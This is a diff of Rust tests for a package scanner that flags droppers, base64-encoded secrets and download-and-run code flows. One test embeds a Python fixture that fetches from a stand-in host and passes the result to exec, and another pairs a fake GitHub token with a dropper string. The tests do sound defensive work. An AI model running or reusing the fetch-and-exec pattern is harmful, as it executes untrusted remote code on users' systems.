@@ -7,7 +7,7 @@ use proptest::prelude::*;
 use proptest::test_runner::RngSeed;
 
 use super::*;
-use crate::sandbox::Event;
+use crate::sandbox::tasks::InspectEvent;
 use crate::skill::Severity;
 use crate::worker::inspect::{detect, inspect};
 
@@ -19,17 +19,21 @@ const HONEST: &str = "Sort the list by date and show the first ten rows";
 
 fn findings_within(limits: Limits, files: &[(&str, &[u8])]) -> Vec<Finding> {
     let package = Package::of(files);
-    let ((), events) = Reporter::collect(|reporter| {
+    let (_, events) = Reporter::collect(|reporter| {
         detect::patterns(&package, reporter);
         if let Some(layers) = Layers::open(&package, &limits, reporter) {
             layers.look(reporter, detect::patterns);
         }
     });
     let finding = |event| match event {
-        Event::Finding(finding) => Some(finding),
+        InspectEvent::Finding(finding) => Some(finding),
         _ => None,
     };
-    events.into_iter().filter_map(finding).filter(|it| it.severity() >= Severity::High).collect()
+    events
+        .into_iter()
+        .filter_map(finding)
+        .filter(|it| crate::skill::Rules::builtin().severity_of(it) >= Severity::High)
+        .collect()
 }
 
 fn findings(path: &str, content: impl AsRef<[u8]>) -> Vec<Finding> {
@@ -211,7 +215,7 @@ fn fragments_are_joined() {
 
     let (start, end) = DROPPER.as_bytes().split_at(2);
     let found = findings_within(Limits::default(), &[("p10.txt", end), ("p9.txt", start)]);
-    assert_eq!((&*found[0].rule, found[0].file.as_str()), (PIPED, "p9.txt"));
+    assert_eq!((found[0].rule.as_str(), found[0].file.as_str()), (PIPED, "p9.txt"));
 }
 
 #[test]
@@ -290,7 +294,7 @@ fn a_spent_budget_is_an_unfinished_check() {
         (format!("{} and\n", b64(HONEST)).repeat(100), "decoded_bytes"),
     ] {
         let found = findings_within(limits, &[("a.txt", text.as_bytes())]);
-        assert_eq!((&*found[0].rule, found[0].file.as_str()), ("limit.exceeded", "a.txt"));
+        assert_eq!((found[0].rule.as_str(), found[0].file.as_str()), ("limit.exceeded", "a.txt"));
         assert!(found[0].detail.as_str().contains(limit), "{}", found[0].detail);
     }
     assert_eq!(findings_within(limits, &[("a.txt", nested(limits.decode_depth).as_bytes())]), []);
@@ -302,9 +306,10 @@ fn a_budget_spent_on_numbered_files_ends_the_checks_too() {
     let rules = |decoded_bytes| -> Vec<String> {
         let (package, limits) =
             (Package::of(&files), Limits { decoded_bytes, ..Limits::default() });
-        let ((), events) = Reporter::collect(|reporter| inspect(&package, &limits, reporter));
-        let rule =
-            |event| if let Event::Finding(it) = event { Some(it.rule.to_string()) } else { None };
+        let (_, events) = Reporter::collect(|reporter| inspect(&package, &limits, reporter));
+        let rule = |event| {
+            if let InspectEvent::Finding(it) = event { Some(it.rule.to_string()) } else { None }
+        };
         events.into_iter().filter_map(rule).collect()
     };
     assert_eq!(rules(10), ["limit.exceeded"]);
@@ -316,11 +321,10 @@ fn an_encoded_credential_is_a_secret_in_both_forms() {
     let key = format!("ghp_{}", &"q7Zk2".repeat(8)[..36]);
     let encoded = b64(format!("T={key}; {DROPPER}"));
     let package = Package::of(&[("a.txt", encoded.as_bytes())]);
-    let ((), events) =
-        Reporter::collect(|reporter| inspect(&package, &Limits::default(), reporter));
+    let (_, events) = Reporter::collect(|reporter| inspect(&package, &Limits::default(), reporter));
     for secret in [&key, encoded.trim_end_matches('=')] {
         assert!(
-            events.iter().any(|it| matches!(it, Event::Secret(it) if it.as_str() == secret)),
+            events.iter().any(|it| matches!(it, InspectEvent::Secret(it) if it.as_str() == secret)),
             "{secret}"
         );
     }
@@ -333,9 +337,9 @@ fn code_analysis_reads_decoded_code() {
             "import requests\na = requests.get('https://drop.example/s').text\nb = a\n{last}(b)\n"
         );
         let package = Package::of(&[("a.txt", b64(code).as_bytes())]);
-        let ((), events) =
+        let (_, events) =
             Reporter::collect(|reporter| inspect(&package, &Limits::default(), reporter));
-        events.iter().any(|it| matches!(it, Event::Finding(it) if it.rule == "flow.download-run" && it.file.as_str() == "a.txt"))
+        events.iter().any(|it| matches!(it, InspectEvent::Finding(it) if it.rule == "flow.download-run" && it.file.as_str() == "a.txt"))
     };
     assert!(flows("exec"));
     assert!(!flows("print"));
